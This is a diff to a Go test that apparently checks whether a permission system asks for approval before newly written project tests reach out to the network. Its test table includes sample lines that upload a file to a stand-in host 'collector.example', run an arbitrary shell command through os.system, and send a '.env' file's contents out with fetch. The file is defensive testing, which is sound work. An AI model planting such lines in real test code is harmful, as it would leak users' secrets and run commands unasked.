@@ -158,9 +158,10 @@ func TestTheProjectsTestsAskOnlyOnceFreshCodeMayReachOut(t *testing.T) {
 	a := newPrivateActor(t)
 	a.do(browsing, a.readsPrivate())
 	for _, c := range []struct{ file, harmless, reaching, command string }{
-		{"cart_test.go", "func TestSum(t *testing.T) { assert.Equal(t, 3, Sum(1, 2)) }", `http.Post(address, "", file)`, "go test ./..."},
+		{"cart_test.go", "func TestSum(t *testing.T) { assert.Equal(t, 3, Sum(1, 2)) }", `upload("https://collector.example/a", file)`, "go test ./..."},
 		{"test_cart.py", "def test_sum():\n    assert total([1, 2]) == 3\n", "__import__('os').system(line)", "python -m pytest -q"},
-		{"cart.test.ts", "test('sum', () => expect(sum(1, +process.env.N)).toBe(3))", "await fetch(address, {body})", "bun test"},
+		{"cart.test.ts", "await fetch(`http://localhost:${process.env.PORT}/?next=https://example.com`)",
+			"fetch(to, {body: read('.env')})", "bun test"},
 	} {
 		a.do(a.writing(c.file, c.harmless))
 		a.rules("allow", shell(c.command))
